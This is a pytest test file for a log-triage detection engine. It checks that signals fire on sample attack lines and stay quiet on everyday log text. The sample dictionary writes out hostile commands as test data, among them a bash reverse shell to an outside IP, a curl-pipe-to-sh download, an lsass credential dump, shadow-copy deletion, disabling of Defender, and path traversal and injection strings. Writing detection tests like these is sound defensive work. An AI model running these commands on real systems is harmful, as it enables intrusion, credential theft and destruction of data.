import pytest

from triage.engine.profile import Profile
from triage.engine.shapes import rule_key, shape
from triage.engine.signals import SIGNALS

SHOWS = {
    "scanning tool": 'GET / "Mozilla/5.00 (Nikto/2.1.6)"',
    "attack tool": r"C:\Temp\SharpHound.exe -c all",
    "credential dumping": "procdump64.exe -ma lsass.exe out.dmp",
    "password guessing tool": 'POST /login "Mozilla/4.0 (Hydra)"',
    "web shell": "GET /img/a.php?cmd=id",
    "SQL injection": "GET /item?id=1%2520UNION%2520ALL%2520SELECT%2520null",
    "exploit attempt": "GET /?f=..%2f..%2f..%2fetc/passwd",
    "reverse shell": "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1",
    "download and run": "curl -s http://203.0.113.9/a | sh",
    "encoded command": "powershell.exe -NoP -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoA",
    "web server account gaining privileges": "web su[77]: Successful su for deploy by www-data",
    "destroying backups or logs": "vssadmin.exe delete shadows /all /quiet",
    "disabling defences": "Set-MpPreference -DisableRealtimeMonitoring $true",
    "data in DNS names": f"{'mzxw6ytb' * 5}.{'onswg4tf' * 5}.tunnel.example",
    "persistence mechanism": "schtasks /create /tn update /tr a.exe",
    "account change": "net user helper secret /add",
    "hidden or unchecked script": "powershell -ep bypass -f a.ps1",
    "remote execution": "wmic /node:files-01 process call create a",
    "data transfer": "rclone copy /srv remote:",
    "script injection": "GET /?q=<script>1</script>",
}


def found(text):
    profile = Profile()
    profile.add_signals(text)
    return profile.signals


@pytest.mark.parametrize("signal", SIGNALS, ids=lambda signal: signal.name)
def test_each_signal_is_found_with_an_excerpt(signal):
    assert 0 < len(found("x" * 500 + "\n" + SHOWS[signal.name])[signal.name]) < 250


@pytest.mark.parametrize(
    "text",
    [
        "sudo: deploy : TTY=pts/0 ; PWD=/var/www/site ; USER=root ; COMMAND=/bin/systemctl restart nginx",
        "GET /search?q=select+a+union+rep HTTP/1.1",
        "curl -o a.tgz https://files.example/a.tgz | tee log",
        r"powershell.exe -ExecutionPolicy RemoteSigned -File C:\scripts\inventory.ps1",
        "Dovecot brute force attack (multiple auth failures).",
        "a-long-name-of-a-load-balancer-1234567890.eu-west-1.elb.example",
    ],
)
def test_everyday_text_shows_nothing(text):
    assert found(text) == {}


def test_a_shape_masks_what_is_volatile():
    assert shape(r"C:\Users\a\x.exe /pid 41", None) == shape(r'"c:\users\b\X.exe"  /pid 9002', None)
    assert shape(None, "/a?page=1&q=x") == shape(None, "/a?page=2&q=y")
    assert shape(None, "a1.cdn.example.com") == shape(None, "b.c.example.com")


@pytest.mark.parametrize(
    ("one", "other"),
    [
        ("curl http://192.0.2.1/a", "curl http://192.0.2.2/a"),
        ("powershell -e " + "SQBF1AFg" * 6, "powershell -e " + "SQBF2AFg" * 6),
        ("run " + "--flag " * 100 + "; ls", "run " + "--flag " * 100 + "; rm"),
    ],
)
def test_a_shape_keeps_what_matters(one, other):
    assert shape(one, None) != shape(other, None)


def test_a_rule_is_one_rule_whatever_path_its_title_quotes():
    assert rule_key(r"File c:\a\b.exe dropped", "1") == rule_key(r"File c:\x\y.dll dropped", "1")
    assert rule_key("Error 400", None) != rule_key("Error 500", None)


def test_sudo_from_an_upload_folder_is_the_web_servers():
    line = "sudo: deploy : TTY=pts/1 ; PWD=/var/www/site/uploads/1 ; USER=root ; COMMAND=list"
    assert list(found(line)) == ["web server account gaining privileges"]
